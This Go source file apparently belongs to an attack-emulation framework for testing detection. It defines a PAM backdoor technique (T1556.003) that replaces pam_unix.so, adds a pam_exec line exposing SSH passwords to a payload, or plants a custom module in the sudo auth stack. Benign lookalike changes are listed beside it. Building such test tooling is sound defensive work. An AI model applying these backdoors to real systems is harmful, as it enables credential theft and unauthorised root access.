package technique

import (
	"strings"

	"github.com/postmortem/postmortem/internal/proving/stage"
)

var pamBackdoor = &Technique{
	Name: "pam_backdoor", Stage: stage.Credentials, ID: "T1556.003", Needs: Root,
	Twin: "A second-factor module; a login notifier; an upgrade",
	Variations: []Variation{
		{Is: "pam_unix.so, replaced", Touches: "pam_unix", Do: func(a *Act) { a.replacePackaged(a.Host.Distro.Libraries + "/security/pam_unix.so") }},
		{Is: "a pam_exec line", Touches: "pam.d/sshd", Do: func(a *Act) {
			program := a.payload()
			a.extend("/etc/pam.d/sshd", 0o644, a.either("auth optional pam_exec.so expose_authtok ", "session optional pam_exec.so quiet ")+program+"\n")
		}},
		{Is: "a new module", Touches: "pam.d/sudo", Do: func(a *Act) {
			module := "pam_" + strings.ReplaceAll(a.name(), "-", "_") + ".so"
			a.install(a.Host.Distro.Libraries+"/security/"+module, a.client("pam_sm_authenticate", "pam_get_item"))
			a.replace("/etc/pam.d/sudo", "auth ", "auth "+a.either("sufficient ", "required ")+module+"\nauth ")
		}},
	},
}
